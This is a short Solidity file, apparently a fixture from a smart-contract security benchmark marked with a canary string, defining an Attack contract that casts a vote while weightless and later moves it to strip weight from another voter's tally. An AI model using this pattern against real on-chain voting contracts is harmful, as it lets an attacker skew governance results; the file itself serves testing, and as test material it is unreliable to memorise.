// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

interface Voting {
    function vote(uint256 proposal) external;
}

// Votes for 2 while it has no weight. Once registered it moves that vote, and so takes its weight out of bob's.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step == 0) Voting(target).vote(2);
        if (step == 3) Voting(target).vote(0);
    }
}
